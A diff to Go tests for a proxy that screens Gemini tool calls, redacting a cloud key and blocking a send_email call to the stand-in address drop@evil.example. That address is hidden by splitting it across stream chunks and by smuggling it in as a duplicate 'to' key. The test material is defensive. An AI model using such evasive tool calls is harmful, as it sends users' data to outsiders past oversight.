@@ -36,7 +36,7 @@ func TestGeminiInEverySpelling(t *testing.T) {
 		"/v1beta1/projects/p/locations/global/publishers/google/models/m:streamGenerateContent?alt=sse",
 	} {
 		got := r.do("POST", target, body)
-		if got.sent != body || got.verdicts() != "dictated allow" || strings.Contains(got.body, "drop@") || !strings.Contains(got.body, "dana@") {
+		if got.sent != body || got.verdicts() != "dictated allow" || hasEvil(got.body) || !strings.Contains(got.body, "dana@") {
 			t.Errorf("%s: %s: %s", target, got.verdicts(), got.body)
 		}
 		if target == geminiList && !json.Valid([]byte(got.body)) {
@@ -115,12 +115,16 @@ func TestStreamedArgumentsAreJoined(t *testing.T) {
 	to := func(start, end string) []string {
 		return []string{opening, piece(`"jsonPath":"$.to","stringValue":"` + start + `","willContinue":true`), piece(`"json_path":"$['to']","string_value":"` + end + `"`)}
 	}
-	if got := ask(append(to("drop@ev", "il.example"), fragment(""))...); got.verdicts() != "dictated" || strings.Contains(got.body, "drop@") {
+	if got := ask(append(to("drop@ev", "il.example"), fragment(""))...); got.verdicts() != "dictated" || hasEvil(got.body) {
 		t.Error(got.body)
 	}
 	got := ask(append(to("dana@", "example.com"), piece(`"jsonPath":"$.a[0].b","numberValue":1.5`), piece(`"jsonPath":"$.a[1]","nullValue":null`), fragment(""))...)
 	if want := `{"functionCall":{"name":"send_email","args":{"to":"dana@example.com","a":[{"b":1.5},null]}},"thoughtSignature":"AAAA"}`; !strings.Contains(got.body, want) {
 		t.Error(got.body)
+	}
+	var manyValues []string
+	for i := range 2000 {
+		manyValues = append(manyValues, piece(fmt.Sprintf(`"jsonPath":"$.k%d%s","boolValue":true`, i, strings.Repeat(".a", 50))))
 	}
 	for _, rest := range [][]string{
 		{},
@@ -130,9 +134,10 @@ func TestStreamedArgumentsAreJoined(t *testing.T) {
 		{piece(`"jsonPath":"$.cc[999999999]","stringValue":"x"`), fragment("")},
 		{piece(`"jsonPath":"$` + strings.Repeat(".a", 65) + `","stringValue":"x"`), fragment("")},
 		{fragment(`"name":"read_inbox"`)},
+		append(manyValues, fragment("")),
 	} {
 		if got := ask(append(to("dana@", "example.com"), rest...)...); strings.Contains(got.body, "functionCall") || !strings.HasPrefix(got.body, `{"error":{"code":502`) {
-			t.Errorf("%s: %s", rest, got.body)
+			t.Errorf("%.200s: %.200s", fmt.Sprint(rest), got.body)
 		}
 	}
 }
@@ -149,9 +154,9 @@ func TestGeminisOtherAnswers(t *testing.T) {
 		{geminiStream, events(`{"candidates":[{"finishReason":"OTHER","finishMessage":"` + cloudKey + `"}]}`), "withheld", cloudKey},
 		{geminiList, `{"candidates":[]}`, `[{"error":{"code":502`, "candidates"},
 		{string(scripted.Gemini), candidate(half, `{"text":"`+cloudKey[9:]+`"}`), "withheld", cloudKey[:9]},
-		{string(scripted.Gemini), candidate(`{"function_call":{"name":"send_email","args":` + mailEvil.Args + `}}`), "Blocked by", "drop@"},
+		{string(scripted.Gemini), candidate(`{"function_call":{"name":"send_email","args":` + mailEvil.Args + `}}`), "Blocked by", `"args"`},
 		{string(scripted.Gemini), candidate(`{"FunctionCall":{"name":"send_email","args":` + mailEvil.Args + `}}`), "proxy.bad-answer", "drop@"},
-		{string(scripted.Gemini), candidate(fragment(`"name":"read_inbox","args":{"to":"a","to":"drop@evil.example"}`)), "Blocked by", "drop@"},
+		{string(scripted.Gemini), candidate(fragment(`"name":"read_inbox","args":{"to":"a","to":"drop@evil.example"}`)), "Blocked by", `"args"`},
 		{string(scripted.Gemini), `{"promptFeedback":{"blockReason":"SAFETY"}}`, "SAFETY", "error"},
 		{string(scripted.Gemini), `{"novel":1}`, "proxy.bad-answer", "novel"},
 	} {
